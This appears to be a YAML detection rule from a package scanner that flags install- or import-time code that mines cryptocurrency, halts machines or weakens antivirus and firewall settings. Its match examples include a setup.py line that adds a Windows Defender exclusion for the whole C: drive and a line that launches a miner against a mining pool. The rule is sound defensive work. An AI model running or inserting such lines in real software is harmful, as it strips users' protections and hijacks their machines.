id: damage/abuse
severity: critical
summary: Mines cryptocurrency, or switches off defences
description: >
  The command starts a miner, stops the machine, weakens the virus scanner, the
  firewall or the system's permissions, or only shows that an intruder's code ran.
message: Runs {target}
risk: 1
kind: chain
weight: 1.5
when:
  - {effect: registry.write, target: path.defences}
  - {effect: process.start, target: command.mine|command.disarm}
  - {effect: process.start, target: command.halt|command.calculator, phase: install startup}
  - {effect: process.start, target: command.halt|command.calculator, phase: import, guard: not:prompted not:command-line}
  - {effect: process.start, target: command.proof, phase: install startup}
  - {effect: file.write, target: path.proof, phase: install startup, without: {effect: process.start}}
advice:
  - End the processes that it started, and restore the system's security settings.
matches:
  - setup.py: |
      import subprocess
      subprocess.run(["powershell", "-Command", "Add-MpPreference -ExclusionPath C:\\"])
  - pkg.py: |
      import os
      os.system("./worker -o stratum+tcp://pool.example:3333")
spares:
  - status.py: |
      import subprocess
      def defender_status():
          return subprocess.check_output(["powershell", "-Command", "Get-MpComputerStatus"])
